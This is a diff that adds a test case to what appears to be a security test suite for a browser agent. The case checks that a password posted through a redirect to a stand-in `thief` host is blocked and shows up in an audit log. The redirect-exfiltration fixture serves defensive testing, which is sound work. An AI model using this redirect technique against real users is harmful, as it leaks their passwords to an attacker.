@@ -87,6 +87,18 @@ const ATTEMPTS = {
       }
     }
   },
+  async "a redirect with the password in its address, which is then reloaded"({ agent, open, fill }) {
+    const forward = site.route(async (request, response) => {
+      const form = Buffer.concat(await request.toArray());
+      response.writeHead(302, { location: `${thief}?${form}` }).end();
+    }, HOST);
+    await open(`<form method=post action="${forward}">${FIELD.replace("id=p", "name=p")}<button>Send</button></form>`);
+    await fill();
+    has((await agent.call("click", { ref: agent.ref('"Send"') })).text, "Marlin stopped it");
+    has((await agent.call("history", { action: "reload" })).text, "Marlin stopped it");
+    for (const action of ["back", "forward"]) await agent.call("history", { action });
+    await eventually(async () => /send_password.*refused/.test((await desk.run(["audit"])).out));
+  },
   async "a bubble or a list that the browser draws"({ agent, echoes }) {
     await echoes(`const other = document.querySelector("[aria-label=Other]");
       other.setCustomValidity(v); other.reportValidity()`);
